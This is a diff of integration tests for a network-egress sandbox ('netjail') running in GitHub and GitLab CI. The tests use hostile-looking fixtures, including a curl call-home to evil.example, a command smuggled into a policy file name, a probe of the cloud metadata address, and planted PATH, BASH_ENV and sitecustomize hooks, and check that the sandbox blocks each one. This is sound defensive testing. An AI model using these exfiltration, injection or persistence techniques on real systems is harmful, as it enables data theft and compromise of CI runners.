@@ -3,20 +3,25 @@
 import json
 import re
 import shutil
-from dataclasses import dataclass
+import signal
 from pathlib import Path
 
 import pytest
 import yaml
 
-from tests.integration.test_install import OFFLINE
-from tests.lab import EVIL, GREETING, PYTHON, REPOSITORY, require, wait_until
+from tests.integration.github_runner import ACTION, INSTALL, GitHubRunner
+from tests.lab import EVIL, GREETING, NETJAIL, PYTHON, REPOSITORY, require, wait_until
 
-ACTION = yaml.safe_load((REPOSITORY / "action.yml").read_text())
-INSTALL, JAIL = ACTION["runs"]["steps"]
 CI_WRAP = REPOSITORY / "scripts/ci-wrap"
 ACTIONLINT = REPOSITORY / ".cache/actionlint/bin/actionlint"
 CALL_HOME = "curl -fsS https://evil.example/"
+# It makes the file itself, because bash drops a SIGINT that comes while it waits for `touch`.
+SLEEPER = """
+import signal, sys, time
+signal.signal(signal.SIGINT, signal.SIG_DFL)
+open(sys.argv[1], "w").close()
+time.sleep(600)
+"""
 ANNOTATION = "::error title=netjail::blocked evil.example (dns, not-allowed, "
 ASK_FOR_LABELS = """
 import sys, dns.message, dns.name, dns.query, dns.resolver
@@ -26,68 +31,14 @@ for label in sys.argv[1:]:
 """
 
 
-@dataclass
-class Step:
-    status: int
-    stdout: str
-    stderr: str
-    summary: str
-    outputs: dict
-
-    @property
-    def commands(self):
-        """The lines that the runner would obey."""
-        lines = f"{self.stdout}\n{self.stderr}".splitlines()
-        return [line for line in lines if line.lstrip().startswith("::") or "##[" in line]
-
-
-class GitHubRunner:
-    def __init__(self, direct):
-        self.direct = direct
-        self.leftovers = []
-        direct.run(["mkdir", "stand-ins"])
-        for program in ("sudo", "apt-get", "apparmor_parser"):
-            self.stand_in(program, f'echo {program} "$@" >>"$HOME/calls"')
-
-    def stand_in(self, program, script):
-        self.direct.write(f"stand-ins/{program}", f"#!/bin/sh\n{script}\n", 0o755)
-
-    def run(self, step, context):
-        def expand(text):
-            return re.sub(r"\$\{\{ (\S+) \}\}", lambda match: context[match[1]], text)
-
-        work = self.direct.work
-        summary, output = self.direct.write("summary", ""), self.direct.write("output", "")
-        env = OFFLINE | {
-            "PATH": f"{work}/stand-ins:{self.direct.environment['PATH']}",
-            "GITHUB_ACTIONS": "true",
-            "GITHUB_ACTION_PATH": str(REPOSITORY),
-            "GITHUB_STEP_SUMMARY": str(summary),
-            "GITHUB_OUTPUT": str(output),
-        }
-        done = self.direct.run(
-            ["bash", "-eo", "pipefail", self.direct.write("step.sh", expand(step["run"]))],
-            env=env | {name: expand(value) for name, value in step.get("env", {}).items()},
-            cwd=work / expand(step.get("working-directory", ".")),
-            timeout=110,
-        )
-        outputs = dict(line.split("=", 1) for line in output.read_text().split())
-        self.leftovers += outputs.values()
-        return Step(done.returncode, done.stdout, done.stderr, summary.read_text(), outputs)
-
-    def jail(self, run, prefix=Path(PYTHON).parents[1], **inputs):
-        """By default with the netjail under test, since installing one is slow."""
-        defaults = {name: spec.get("default", "") for name, spec in ACTION["inputs"].items()}
-        given = defaults | inputs | {"run": run}
-        context = {f"inputs.{name}": value for name, value in given.items()}
-        return self.run(JAIL, context | {"steps.install.outputs.prefix": str(prefix)})
-
-
 @pytest.fixture
 def github(direct):
     require("curl")
     runner = GitHubRunner(direct)
     yield runner
+    if "NETJAIL_JAIL" in runner.variables:
+        direct.run([NETJAIL, "stop", runner.variables["NETJAIL_JAIL"]])
+        runner.leftovers += [runner.variables[f"NETJAIL_JAIL_{x}"] for x in ("LOG", "TEMP")]
     direct.run(["rm", "-rf", *runner.leftovers])
 
 
@@ -152,6 +103,14 @@ def test_audit_mode_warns_and_passes(github):
     assert all(line.startswith("::warning title=netjail::") for line in step.commands)
 
 
+def test_in_the_first_week_private_hosts_work_and_nothing_fails(github):
+    script = f"{CALL_HOME} https://internal.example.com/; ! curl -s http://169.254.169.254/"
+    inputs = {"policy": str(REPOSITORY / "policies/first-week.yaml"), "fail-on-block": "false"}
+    step = github.jail(script, **inputs)
+    assert (step.status, step.stdout.count(GREETING)) == (0, 2), step.stderr
+    assert "internal.example.com" in step.summary
+
+
 def test_inputs_are_data(github, direct, work):
     assert not any("${{" in step["run"] for step in ACTION["runs"]["steps"])
     policy = 'my "policy" $(touch spliced).yaml'
@@ -169,7 +128,14 @@ def test_inputs_are_data(github, direct, work):
 
 @pytest.mark.parametrize(
     ("run", "inputs", "cause"),
-    [("", {}, "run is missing"), ("echo ran", {"policy": "absent.yaml"}, "absent.yaml")],
+    [
+        ("", {}, "run is missing"),
+        ("echo ran", {"policy": "absent.yaml"}, "absent.yaml"),
+        ("echo ran", {"jail": "start"}, "not both"),
+        ("echo ran", {"fail-on-block": "no"}, "true or false"),
+        ("", {"jail": "start", "policy": "absent.yaml"}, "absent.yaml"),
+        ("", {"jail": "stop"}, "no jail was started"),
+    ],
 )
 def test_a_bad_input_fails_the_step(github, run, inputs, cause):
     step = github.jail(run, **inputs)
@@ -255,3 +221,86 @@ def test_the_example_workflow_passes_actionlint(direct, work):
 
     direct.write(".github/workflows/local.yml", local.replace("policy:", "polcy:"))
     assert '"polcy" is not defined' in direct.run([actionlint]).stdout
+
+
+@pytest.fixture
+def job(github):
+    """After the steps of the action that start a jail. Gives a function that starts a step."""
+    github.stand_in("sysctl", "echo 0")
+    prefix = github.run(INSTALL, {}).outputs["prefix"]
+    started = github.jail(prefix=prefix, jail="start", allow="api.example.com")
+    assert started.status == 0, started.stderr
+    example = yaml.safe_load((REPOSITORY / "examples/github-workflow.yml").read_text())
+    shell = example["jobs"]["test"]["defaults"]["run"]["shell"]
+    return lambda script: github.start({"run": script, "shell": shell}, {})
+
+
+def test_the_steps_of_a_job_share_a_jail_and_hand_nothing_to_the_outside(github, job, world):
+    first = job(
+        f"""{require("socat")} TCP-LISTEN:8000,fork EXEC:cat >/dev/null 2>&1 &
+        printf 'ONE=1\\nTWO<<END\\na\\nb\\nEND\\n' >>"$GITHUB_ENV"; echo /own >>"$GITHUB_PATH"
+        echo made=yes >>"$GITHUB_OUTPUT"; echo summed >>"$GITHUB_STEP_SUMMARY"
+        for file in _temp/GITHUB_ENV-* _actions/planted; do echo BASH_ENV=x >>$file || true; done"""
+    )[1]()
+    assert (first.status, first.outputs, first.summary) == (0, {"made": "yes"}, "summed\n")
+    assert not github.variables.keys() & {"ONE", "BASH_ENV"}
+    assert list((github.direct.work / "_actions").iterdir()) == []
+
+    second = job(
+        f"""echo "$ONE $TWO ${{PATH%%:*}}" | socat -t9 - TCP:localhost:8000,retry=30
+        curl -fsS https://api.example.com/; {CALL_HOME}; echo not reached"""
+    )[1]()
+    assert (second.status, second.outputs, second.stdout) == (6, {}, f"1 a\nb /own\n{GREETING}")
+
+    stopped = github.jail(prefix="", jail="stop")
+    assert stopped.status == 123
+    assert [line.startswith(ANNOTATION) for line in stopped.commands] == [True]
+    assert "| `allow` | `api.example.com:443` |" in stopped.summary
+    assert not world.seen.reached(*EVIL)
+    assert job("echo ran")[1]().stdout == ""
+
+
+def test_what_a_step_plants_on_the_jobs_search_paths_runs_only_inside(github, job, direct, work):
+    github.variables |= {"PYTHONPATH": str(work), "BASH_ENV": f"{work}/profile"}
+    note_if_outside = "grep -q '^NoNewPrivs:.1' /proc/self/status || touch escaped"
+    direct.write("planted", f"#!/bin/sh\n{note_if_outside}\n", 0o755)
+    plant = """for name in setpriv env bash; do
+            printf '#!/bin/sh\\n./planted; exec /usr/bin/%s "$@"' $name >stand-ins/$name
+            chmod +x stand-ins/$name
+        done
+        echo ./planted >profile; echo 'import os; os.system("./planted")' >sitecustomize.py"""
+    assert job(plant)[1]().status == 0
+    assert job('echo "$PYTHONPATH $BASH_ENV"')[1]().stdout == f"{work} {work}/profile\n"
+    assert github.jail(prefix="", jail="stop").status == 0
+    assert not (work / "escaped").exists()
+    direct.run("./planted")
+    assert (work / "escaped").exists()
+
+
+def test_a_cancelled_job_ends_its_step_and_is_still_reported(github, job, direct, work):
+    sleeper = direct.write("sleeper.py", SLEEPER)
+    # The runner sends SIGINT to the step, and kills one that does not end.
+    for number, status in (signal.SIGINT, 130), (signal.SIGKILL, -9):
+        process, finish = job(f"getent hosts evil.example || exec {PYTHON} {sleeper} up{number}")
+        wait_until((work / f"up{number}").exists, "the step to start")
+        process.send_signal(number)
+        assert finish().status == status
+    stopped = github.jail(prefix="", jail="stop")
+    assert (stopped.status, "leftover" in stopped.stderr) == (123, False)
+    assert blocked_hosts(stopped.outputs["log"]) == {"evil.example"}
+
+
+@pytest.mark.parametrize(("last", "status"), [("true", 0), (f"! {CALL_HOME}", 123), ("false", 2)])
+def test_the_script_of_the_gitlab_example_runs_as_one_job(root, direct, work, last, status):
+    example = yaml.safe_load((REPOSITORY / "examples/gitlab-ci.yml").read_text())
+    script = "\n".join(example["test"]["script"])
+    script = script.replace("/opt/netjail", str(REPOSITORY)).replace("build", "nobody")
+    direct.write("egress.yaml", "allow: [api.example.com]")
+    fetch = "curl -fsS https://api.example.com/"
+    direct.write("Makefile", f"dependencies:\n\t@{fetch}\ntest:\n\t@{last}\n")
+    require("make")
+    variables = {"NETJAIL": str(NETJAIL), "NETJAIL_LOG_COPY": "egress.jsonl"}
+    done = direct.run(["bash", "-eo", "pipefail", "-c", script], env=variables, as_root=True)
+    direct.run(["rm", "-f", *re.findall(r"the log is (\S+)", done.stderr)], as_root=True)
+    assert (done.returncode, done.stdout) == (status, GREETING), done.stderr
+    assert '"event":"exit"' in (work / "egress.jsonl").read_text()
